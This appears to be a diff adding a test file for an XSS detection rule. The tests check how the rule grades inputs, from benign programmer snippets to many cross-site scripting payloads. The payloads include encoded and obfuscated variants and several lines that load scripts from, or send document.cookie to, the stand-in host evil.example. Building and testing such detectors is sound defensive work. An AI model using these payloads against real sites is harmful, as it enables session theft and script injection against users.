@@ -1,0 +1,123 @@
+import fc from 'fast-check';
+import { describe, expect, it } from 'vitest';
+import {
+  fieldOf,
+  generatedPasswords,
+  graderOf,
+  HONEST_VALUES,
+  hasHint,
+  lines,
+  mutationsOf,
+} from '../../../../../test/support/rule-cases.ts';
+import { xss } from './xss.ts';
+
+const grade = graderOf(xss);
+
+const BREAK_OUTS = lines(`
+  "><script>alert(1)</script>
+  '><img src=x onerror=alert(1)>
+  </title><svg/onload=confirm(1)>
+  --><script src=//evil.example/a.js></script>
+  " autofocus onfocus="alert(1)
+  x'onmouseover='prompt(1)
+  ';alert(1)//
+  "-alert(document.domain)-"
+`);
+
+const PROBES = lines(`
+  <script>alert(1)</script>
+  <ScRiPt >fetch('//evil.example/'+document.cookie)</sCrIpT>
+  <details open ontoggle = alert\`1\`>
+  <x:script>alert(1)</x:script>
+  <iframe src="javascript:alert(1)">
+  javascript:alert(1)
+  %3Cscript%3Ealert(1)%3C/script%3E
+  \\u003csvg onload=alert(1)\\u003e
+  ＜script＞alert(1)＜/script＞
+  +ADw-script+AD4-alert(1)+ADw-/script+AD4-
+  ¼script¾alert(1)¼/script¾
+`);
+
+const SUSPECT = [
+  ...lines(String.raw`
+    <script>
+    <script src=//evil.example/a.js>
+    <body onload!#$=run()>
+    <a href="&#106;ava&Tab;script&colon;run()">x</a>
+    <a href="data:text/html;base64,PHNjcmlwdD4=">x</a>
+    <object data=//evil.example/a.swf>
+    <base href=//evil.example>
+    <meta http-equiv=refresh content="0;url=//evil.example">
+    <iframe srcdoc="&lt;b&gt;">
+    <svg><animate attributeName=href values="a;javascript:run()"/></svg>
+    <noscript><p title="</noscript><img src=x onerror=run()>">
+    <!--<img src="--><img src=x onerror=run()//">
+    <div style="width:ex/**/pre\73sion(run())">
+    <style>@import'//evil.example/a.css';</style>
+    body{-moz-binding:url(//evil.example/a.xml)}
+    x onfocus=location=name
+    [click](javascript:run())
+    data:image/svg+xml;base64,PHN2ZyBvbmxvYWQ9YSgpPg==
+    &lt;script&gt;alert(1)&lt;/script&gt;
+    window['al'+'ert'](1)
+    top[/al/.source+/ert/.source]
+    (![]+[])[+!+[]]
+    eval(atob('YQ=='))
+    [1].map(alert)
+    {{constructor.constructor('a')()}}
+    alert(1)
+    document.cookie
+    What a nice post my friend <img src=x onerror=steal()>
+  `),
+  'java\nscript:run()',
+];
+
+describe('xss', () => {
+  it.each(BREAK_OUTS)('is certain about %j, in a body too', (text) => {
+    expect([grade(text), grade(text, 'name', 'body')]).toEqual(['hard', 'hard']);
+  });
+
+  it.each(PROBES)('is certain about %j, except in a body, where it may be pasted', (text) => {
+    expect([grade(text), grade(text, 'name', 'body')]).toEqual(['hard', 'soft']);
+  });
+
+  it.each([...BREAK_OUTS, ...PROBES])('is not certain about %j where people type, or in a sentence', (text) => {
+    expect(grade(text, 'q')).toBe('soft');
+    expect(grade(`Our logs show this one ${text}`)).not.toBe('hard');
+    expect(grade(`${text} is what our logs show`)).not.toBe('hard');
+  });
+
+  it.each(SUSPECT)('only suspects %j', (text) => {
+    expect(grade(text)).toBe('soft');
+  });
+
+  it.each(HONEST_VALUES)('leaves %j alone', (text) => {
+    expect(grade(text)).toBe('none');
+  });
+
+  it.each([
+    'document.cookie',
+    'vue <script setup>',
+    'alert("Saved")',
+    'Why does this do nothing? `<button onclick="save()">`',
+    'Add this to your page:\n```html\n<script src="/app.js"></script>\n```',
+  ])('lets programmers type %j', (text) => {
+    expect(grade(text, 'q')).toBe('none');
+  });
+
+  it('is not fooled by backticks around a payload', () => {
+    expect(grade('Have a look at this `<img src=x onerror=alert(1)>`', 'comment', 'body')).toBe('soft');
+  });
+
+  it('is never certain about a generated password', () => {
+    fc.assert(
+      fc.property(generatedPasswords, (text) => grade(text, 'password', 'body') !== 'hard'),
+      { numRuns: 5000 },
+    );
+  });
+
+  it('finds nothing in a text without a hint', () => {
+    const isHinted = (text: string) => hasHint(xss, text) || !xss.judge(fieldOf(text), 'GET');
+    fc.assert(fc.property(mutationsOf([...BREAK_OUTS, ...PROBES, ...SUSPECT]), isHinted), { numRuns: 10_000 });
+  });
+});
